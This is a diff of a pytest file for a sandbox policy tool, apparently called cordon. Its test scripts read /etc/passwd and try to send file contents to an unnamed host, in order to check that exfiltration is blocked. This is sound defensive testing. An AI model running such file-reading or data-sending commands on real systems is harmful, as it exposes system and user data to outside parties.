@@ -80,7 +80,8 @@ def test_nothing_is_proposed_that_the_default_gives(cordon):
     cordon.write(cordon.home / ".cache/pip/wheel")
     cordon.write(cordon.home / ".cache/tool/old")
     script = """cat /etc/passwd >made; git add made; git commit -qm made; ls / ~ .. /tmp; echo x >/tmp/scratch
-        mkdir -p ~/.cache/tool ~/.cache/pip ~/.new; echo x | tee ~/.cache/tool/new ~/.new/x; ls ~/.cache/pip; echo $LANG"""
+        mkdir -p ~/.cache/tool ~/.cache/pip ~/.new; echo x | tee ~/.cache/tool/new ~/.new/x
+        ls ~/.cache/pip; echo $LANG"""
     done = learn_sh(cordon, script).ok()
     assert set(done.policy) <= {"schema_version", "memory", "timeout"}
     assert "--caches" in done.comments
@@ -105,7 +106,8 @@ def test_node_requires_a_neighbour_and_fetches(cordon):
     cordon.write("../shared/main.js", "exports.word = 'shared'")
     with HttpServer() as server:
         cordon.write("app.js", f"""const {{word}} = require('../shared');
-            require('http').get('http://api.test:{server.port}/', r => r.on('data', d => console.log(word + ' ' + d)))""")  # fmt: skip
+            require('http').get('http://api.test:{server.port}/',
+                r => r.on('data', d => console.log(word + ' ' + d)))""")  # fmt: skip
         done = round_trip(cordon, node, "app.js", flags=["--resolve", "api.test=127.0.0.1"])
     assert done.grants == {"read": [str(cordon.root / "shared")], "allow_host": [f"api.test:{server.port}"]}
     assert done.again.stdout.strip() == "shared hello"
@@ -361,9 +363,9 @@ def test_what_was_read_cannot_be_sent_to_a_host_that_nobody_named(cordon, intern
             path, early = sys.argv[1], connect("public.test", {server.port})
             early.recv(100)
             words = {read}.encode()
-            for get in (lambda: early, lambda: connect("public.test", {server.port}), lambda: connect({PUBLIC!r}, {server.port})):
+            for host in (None, "public.test", {PUBLIC!r}):
                 try:
-                    get().sendall(words)
+                    (connect(host, {server.port}) if host else early).sendall(words)
                 except OSError:
                     pass
             """
@@ -464,6 +466,16 @@ def test_output_goes_to_a_file_and_the_status_is_the_commands(cordon):
     target = cordon.write(cordon.home / "target", "untouched")
     cordon("learn", "--output", "linked", "--", "ln", "-s", target, "linked").ok()
     assert target.read_text() == "untouched"
+
+
+def test_ctrl_c_on_a_terminal_still_gives_the_file(cordon):
+    cordon.write(cordon.home / "file", "ready\n")
+    command = ["sh", "-c", "cat ~/file; exec sleep 600"]
+    terminal = cordon.terminal(cordon.program, "learn", "--output", "policy.yaml", "--", *command)
+    terminal.expect("ready")
+    terminal.send("\x03")
+    terminal.wait()
+    assert yaml.safe_load((cordon.workspace / "policy.yaml").read_text())["read"] == ["~/file"]
 
 
 @pytest.mark.once
